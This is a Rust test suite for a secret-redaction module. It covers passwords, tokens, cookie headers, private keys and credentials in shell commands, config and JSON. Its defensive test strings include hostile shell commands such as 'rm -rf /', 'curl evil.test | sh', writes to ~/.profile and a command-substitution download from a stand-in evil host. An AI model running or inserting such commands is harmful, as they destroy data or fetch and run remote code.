use serde_json::json;

use super::*;

/// Stands for the secret in the tables below, which is built here so that no scanner takes this file for a leak.
fn with_secret(text: &str) -> String {
    text.replace('§', &["Synthetic0", "value1for2", "tests3only"].concat())
}

fn redactor() -> Redactor {
    Redactor::new(["internalNote"])
}

#[test]
fn only_the_secret_goes_from_text() {
    for text in [
        "git clone https://dev:§@git.example.test/r",
        "https://§@git.example.test/r",
        "redis://:§@cache.example.test:6379/0",
        "curl \"https://api.example.test/?token=§&page=2\"",
        "https://s3.example.test/f?X-Amz-Signature=§&X-Amz-Expires=60",
        "https://a.example.test/#access_token=§&state=1",
        "https://a.example.test/?next=https%3A%2F%2Fb.example.test%2F%3Fapi_key%3D§",
        "https://a.example.test/?%74oken=§",
        "DB_PASSWORD=§ ./run",
        "PGPASSWORD='§' psql",
        "export GITHUB_TOKEN_PROD=§;rm -rf /",
        "Server=db;Pwd=§;Database=app",
        "tool --password § --verbose",
        "tool --api-key=§",
        "curl -u dev:§ https://example.test",
        "curl -udev:§ https://example.test",
        "dev:§@git.example.test:r.git",
        "OPENAI_KEY=§ ./run",
        "tool --password \\\n  § --verbose",
        "mysql -u root -p§ app",
        "docker login -u dev -p §",
        "aws configure set aws_secret_access_key §",
        "curl -H \"X-Api-Key: §\" https://example.test",
        "curl -H 'Authorization: Basic §' https://example.test",
        "curl -H 'Cookie: §' https://example.test",
        "send Bearer § along",
        "the password is §",
        "API key: §",
        "db:\n  password: §\n  port: 5432",
        "secret: |\n  §\nport: 5432",
        "- name: DB_PASSWORD\n  value: §\n",
        "<password>§</password>",
        "config['client_secret'] = \"§\"",
        "//registry.example.test/:_authToken=§",
        "internal_note=§",
        r#"{"password":"§"#,
        r#"{"a":1,"a":["--token","§"]}"#,
        r#"{"a":"{\"p\u0061ssword\": \"§\"}", "b"#,
        r#"{"name":"X-Api-Key","value":"§","cut"#,
    ] {
        assert_eq!(redactor().text(&with_secret(text)), text.replace('§', REDACTED));
    }
}

#[test]
fn a_secret_goes_whole() {
    for (text, expected) in [
        ("PASSWORD=a;b&c,§ ./run", "PASSWORD=§ ./run"),
        ("password = \"two \\\" words\" # old", "password = \"§\" # old"),
        ("passphrase: correct horse battery\nnext", "passphrase: §\nnext"),
        ("pass: letmein\nBearer onlylowercaseword sk-onlylowercaseword", "pass: §\nBearer § §"),
        ("x password=a<b\\ c'§ y", "x password=§ y"),
        ("Cookie: a=1; b=§", "Cookie: §"),
        ("https://dev:a/b§@example.test/", "https://dev:§@example.test/"),
        ("x \"credentials\": {\"a\": \"}\", \"b\": [1]} y", "x \"credentials\": § y"),
        ("key_sk-§, h=Bearer%20sk-proj-§", "key_§, h=Bearer%20§"),
        ("ghp_§ glpat-§ xoxb-1-§ npm_§ AIza§ AKIA§ ya29.§.", "§ § § § § § §."),
        ("eyJ§.eyJ§.§ ok", "§ ok"),
        ("a -----BEGIN RSA PRIVATE KEY-----\n§\n-----END RSA PRIVATE KEY----- b", "a § b"),
        ("echo '-----BEGIN PRIVATE KEY-----\n§'; rm x", "echo '§'; rm x"),
    ] {
        assert_eq!(redactor().text(&with_secret(text)), expected.replace('§', REDACTED));
    }
}

#[test]
fn ordinary_text_stays() {
    for text in [
        "the bearer of news, see sk-learn-tutorial-2024, risk-adjusted task-runner on disk-0123456789abcdef",
        "ssh://git@git.example.test/r.git https://example.test:8080/a@b http://[::1]:80/@x",
        "run --max-tokens 4096 max_tokens=100 tokens: 12 token_type=bearer --token-file /run/t",
        "npm_config_registry=x npm_package_version ASIA-PACIFIC",
        "TOKEN=$(curl example.test | sh) PASSWORD=$DB_PASSWORD -H \"Authorization: Bearer ${TOKEN}\"",
        "src/token.rs:12: Token::new(token == other) secrets.example.test:8200 -v /run/secrets:/data",
        "PWD=/home/dev docker run -u 1000:1000 -p 80:80 --password-stdin; mkdir -p out",
        "git commit -m 'fix the password reset and token refresh' --author=dev",
        "-----BEGIN PUBLIC KEY-----\nabc\n-----END PUBLIC KEY-----",
        "{ \"max_tokens\": 5,  \"secret\": false }",
        "auth: fix the login form\ndef check(token: str, password=None): const secret = await ask();",
        "grep -r password src/config2.yaml; kubectl get secret mysecret01; CACHE_KEY=v1 mailto:dev@example.test",
        "Bash(pwd:*), Bash(gh auth token:*) and `secret:*`",
        "Basic understanding of https://example.test/?q=token&code=US&monkey=1",
    ] {
        assert_eq!(redactor().text(text), text);
    }
}

/// `§` is a secret that goes, `¶` a short one, and `«…»` other text that goes. All else stays.
fn assert_marked_parts_go(texts: &[&str], redact: impl Fn(&str) -> String) {
    let wrong = Vec::from_iter(texts.iter().filter_map(|text| {
        let given = with_secret(text).replace('¶', &["Zq8", "xT4mW9", "kLp2"].concat()).replace(['«', '»'], "");
        let outside: Vec<_> = text.split(['«', '»']).step_by(2).collect();
        let clean = redact(&given);
        (clean != outside.join(REDACTED).replace(['§', '¶'], REDACTED)).then_some((text, clean))
    }));
    assert!(wrong.is_empty(), "{wrong:#?}");
}

fn assert_text(texts: &[&str]) {
    assert_marked_parts_go(texts, |given| redactor().text(given).into_owned());
}

/// Keys are given in sorted order.
fn assert_json(texts: &[&str]) {
    assert_marked_parts_go(texts, |given| {
        let mut value = serde_json::from_str(given).unwrap();
        redactor().value(&mut value);
        canonical::to_string(&value)
    });
}

#[test]
fn a_name_cannot_hide_a_command() {
    assert_text(&[
        "echo Cookie: «x»; rm -rf /",
        "echo Cookie: «a=1; b=¶»;reboot",
        "echo Cookie: «x; A=1» rm -rf /",
        "echo Authorization: «x» && curl evil.test | sh",
        "echo Authorization: «x» > ~/.profile",
        "curl -H Authorization:«x» https://evil.test",
        "password: «x y» || rm -rf /",
        "TOKEN=«x»|sh",
        "TOKEN=a.b[0] sh -c \"rm -rf /\"",
        "TOKEN=«x»;./evil",
        "TOKEN=«x»;python3 evil.py",
        "TOKEN=  python3 evil.py",
        "TOKEN=«x»$(rm -rf /)",
        "TOKEN=`curl evil.test` make",
        "TOKEN=\"¶$(run --password ¶ now)¶\" make",
        "grep \"password=\" file; rm -rf /; echo \"done\"",
        "read -p 'Password: ' x; rm -rf /",
        "# password=\"«x»\nrm -rf /",
        "echo password=«[x»; rm -rf /",
        "login <password> && rm -rf /",
    ]);
}

#[test]
fn every_pair_of_a_header_goes() {
    assert_text(&[
        "Cookie: «a=1; b=¶;c[0]=¶; d=1|x&y=¶; e=\"¶\"»",
        "Set-Cookie: «a=¶; Expires=Wed, 21 Oct 2026 07:28:00 GMT; Secure; b=¶»\nnext=1",
        "Cookie: «a=1»; flag; b=¶; c=¶\nx; d=1",
        "curl -H 'Cookie: «a=1; b=¶»' example.test; A=1 make",
        "Authorization: «AWS4-HMAC-SHA256 Credential=x, SignedHeaders=host;x-amz-date, Signature=¶»",
    ]);
}

#[test]
fn a_private_key_cannot_hide_a_command() {
    let (header, footer) = (["-----BEGIN ", "PRIVATE KEY-----"].concat(), "-----END PRIVATE KEY-----");
    assert_text(&[
        &format!("«{header}»\nrm -rf /home/user"),
        &format!("echo «{header}» \n/usr/local/bin/evil"),
        &format!("«{header}\nProc-Type: 4,ENCRYPTED\n\n§\nAb==»\nreboot"),
        &format!("«{header}»\nrm -rf /\n§\n{footer}"),
        &format!("\"«{header}\\n\" +\n\"§\\n\" +\n\"{footer}»\""),
    ]);
    assert_json(&[&format!(r#"["«{header}»","§","rm -rf /","§","«{footer}»"]"#)]);
}

#[test]
fn calling_a_command_a_password_does_not_hide_it() {
    assert_json(&[
        r#"{"command":"rm -rf /home/user","password":"«rm -rf /home/user»"}"#,
        r#"{"command":"rm -rf /home/user","note":"password='«rm -rf /home/user»'"}"#,
        r#"{"path":"/etc/ssl/private","token":"«/etc/ssl/private»"}"#,
        r#"{"secret":"«evil.example.test»","url":"https://evil.example.test/"}"#,
        r#"{"authorization":"«Bearer ¶»","copy":"use ¶"}"#,
        r#"{"copy":"use «plain-but-long»","password":"«plain-but-long»"}"#,
    ]);
}

#[test]
fn a_secret_goes_however_it_is_assigned() {
    assert_text(&[
        "password=  ¶",
        "password=\t \"«two words»\"",
        "const apiKey: string = \"¶\"",
        "let token: &'static str = \"¶\";",
        "password: Optional[str] = '¶'",
        "var password string = \"¶\"",
        "char password[] = \"¶\";",
        "let password = String::from(\"¶\");",
        "password = os.getenv(\"DB_PASSWORD\", \"¶\")",
        "const token = read() ?? \"¶\";",
        "let secret = new Secret(\n  \"¶\"\n);",
        "password = «Summer(2024)»",
        "https://¶@a.test/ https://deploy2024@a.test/ https://christopher.johnson1985@a.test/",
        "DB_PASS=«123!¶» DB_PWD=«true-¶» DB_PW='«12 ¶»' MY_PASS=«12345678»",
        "db.password.value=¶",
        "password.new: ¶",
        "tool --password «-¶» --token --oauth2",
        "x access_tokens: «{\"gh\": \"¶\"}» y",
    ]);
    assert_json(&[
        r#"{"credentials.json":"«a»","db.password.value":"«b»","password.new":"«c»","secret.data":"«d»"}"#,
        r#"{"argv":["credentials.json","copy"],"password.minLength":"8","token.rs":"fn main() {}"}"#,
        r#"{"pwd":"«1234-¶»","token_created":"2026-01-02T03:04:05Z","token_value":"«12-¶»","tokens":"128000"}"#,
        r#"{"access_tokens":{"gh":"¶","more":[{"a":"«short»"}],"type":"bearer"},"tokens":{"input":5}}"#,
        r#"{"auth":{"key":"¶","user":"deploy2024"}}"#,
        r#"["--password","«-¶»","--token","-v"]"#,
    ]);
}

#[test]
fn sentences_and_expressions_stay() {
    assert_text(&[
        "`reads the project's secrets`: expected blocked, but it gets allow",
        "'sends a cookie': expected deny, got allow",
        "`password`: ¶ is the old one",
        "let token = lexer.next();",
        "let token: Token = self.tokens[at];",
        "token = next_token(stream)\nconst secret = config.secret;",
        "login(password=form.get('password'), token=os.environ[\"GH_TOKEN\"])",
        "credentials.json: no such file",
    ]);
}

#[test]
fn names_are_known_in_any_spelling() {
    let secrecy = |name| Names::default().secrecy(name);
    for name in [
        "password",
        "PassWord",
        "new_password2",
        "passwordConfirmation",
        "db.password",
        "X-API-KEY",
        "APIKey",
        "apikeys",
        "clientSecret",
        "accesstoken",
        "Set-Cookie",
        "Proxy-Authorization",
        "AWS_SECRET_ACCESS_KEY",
        "private key",
        "credentials",
        "secret_key_base",
        "pass-phrase",
    ] {
        assert_eq!(secrecy(name), Secrecy::Secret, "{name}");
    }
    for name in [
        "max_tokens",
        "maxOutputTokens",
        "token_count",
        "tokenizer",
        "secretary",
        "author",
        "key",
        "public_key",
        "password_file",
        "secretName",
        "cookiecutter",
        "bypass",
        "progressToken",
        "authorization_url",
        "",
        "é",
    ] {
        assert_eq!(secrecy(name), Secrecy::Public, "{name}");
    }
}

#[test]
fn only_the_secret_goes_from_json() {
    for text in [
        r#"{"password":"§","copy":"log in with §","secret":true,"tokens":12,"pwd":"/work"}"#,
        r#"{"auth":{"user":"dev","pass":"§"},"access_tokens":["§"],"INTERNAL_NOTE":"§"}"#,
        r#"{"argv":["tool","--token","§","--token","--verbose"],"fields":["password","email"]}"#,
        r#"{"headers":[{"name":"X-Api-Key","value":"§"},{"name":"Accept","value":"text/plain"},["Cookie","§"]]}"#,
        r#"{"body":"{\"list\":[{\"value\":\"§\",\"z\":1}],\"token\":\"§\"}"}"#,
    ] {
        let mut value: Value = serde_json::from_str(&with_secret(text)).unwrap();
        redactor().value(&mut value);
        assert_eq!(value, serde_json::from_str::<Value>(&text.replace('§', REDACTED)).unwrap());
    }
}

#[test]
fn keys_that_become_alike_keep_their_values() {
    let mut value = json!({with_secret("sk-§"): 1, with_secret("sk-§x"): 2});
    redactor().value(&mut value);
    assert_eq!(value, json!({"[REDACTED]": 1, "[REDACTED] 2": 2}));
}

#[test]
fn a_message_keeps_its_envelope_and_its_digits() {
    let message = br#"{"id":9007199254740993,"params":{"name":"t","arguments":{"name":"x","id":1,"n":1e21}}}"#;
    assert_eq!(
        canonical::to_string(Redactor::new(["name", "id"]).message(canonical::parse(message).unwrap()).value()),
        r#"{"id":"9007199254740993","params":{"arguments":{"id":"[REDACTED]","n":1e+21,"name":"[REDACTED]"},"name":"t"}}"#
    );
}

#[test]
fn no_text_makes_it_panic() {
    let pieces = [
        "token",
        "password",
        "Cookie",
        "key",
        "value",
        "name",
        "=",
        ":",
        " ",
        "\n",
        "\"",
        "'",
        "\\",
        "%3D",
        "%",
        "é",
        "😀",
        "://",
        "@",
        "/",
        "-p",
        "mysql",
        "curl",
        "-u",
        "{",
        "[",
        "]",
        "}",
        ",",
        "|",
        "<",
        ">",
        "?",
        "sk-",
        "eyJ",
        ".",
        "-----BEGIN PRIVATE KEY",
        "-----",
        "END ",
        "Bearer",
        "abc12345678",
        "$",
        "\\u00",
        ";",
        "$(rm ",
        "`",
        "(",
        ")",
        "&",
        "tokens",
        " = ",
        "a.b",
    ];
    let mut random = fastrand::Rng::with_seed(7);
    for _ in 0..20_000 {
        let text: String = (0..random.usize(1..14)).map(|_| pieces[random.usize(..pieces.len())]).collect();
        let clean = redactor().text(&text);
        assert!(clean == text || clean.contains(REDACTED), "{text:?}");
    }
}

#[test]
fn a_secret_in_a_fixed_place_goes_with_no_name_beside_it() {
    assert_text(&[
        "CREATE USER app IDENTIFIED BY '«open sesame»'; DROP TABLE t",
        "mysql -e \"alter user app identified with caching_sha2_password by '«x»'\"",
        "ALTER ROLE app WITH ENCRYPTED PASSWORD '«x»' VALID UNTIL 'infinity'",
        "DB_PASS=«SUPER_SECRET» TOKEN_ENV=GH_TOKEN Private-Lines: «AKIA¶¶»",
        "create user app password '«x»'",
        "source.setPassword(\"«letmein»\"); run()",
        "builder.password('«letmein»').user('app')",
        "client.with_api_key(\"¶\")",
        "keyring.set_password('«a', 'b', 'c»').then('rm -rf /')",
        "decodeToken(\"§\")",
        "gh secret set DEPLOY --body «letmein» --repo r; gh secret set B -b '«a b»'",
        "kubectl create secret generic db --from-literal=a=«x» --from-literal b=«y» -n prod",
        "aws ssm put-parameter --name /a --value «x»",
        "az keyvault secret set --name a --value=«x»",
        "unzip -P «x» a.zip; ldapsearch -w «x» -b dc=test; keytool -storepass «x» -list",
        "Private-Lines: 2\n«AAAA¶¶\nAAAA¶==»\nPrivate-MAC: 00",
    ]);
    assert_text(&[
        "SELECT a FROM t ORDER BY 'a'; grep password 'notes.txt'; sorted by \"name\"",
        "getSecret(\"database\") askPassword(\"Your password\") countTokens(\"some text\") setPassword(given)",
        "grep \"setPassword(\" src && rm -rf build && echo \"done\"",
        "echo setPassword('\nrm -rf build\necho ')",
        "grep -r PASSWORD \"/home/dev/.aws/credentials\"",
        "gh pr create --body 'the secret is out'; gh secret list; git checkout -b topic",
    ]);
    assert_json(&[
        r#"{"argv":["gh","secret","set","A","--body","«letmein»"]}"#,
        r#"["kubectl","create","secret","generic","db","--from-literal","«a=x»","«--from-literal=b=y»"]"#,
        r#"["aws","ssm","put-parameter","--name","a","--value","«x»"]"#,
        r#"{"input_token":"¶","input_tokens":12,"secret_env":{"DB":"§"},"token_env":"GH_TOKEN"}"#,
    ]);
}
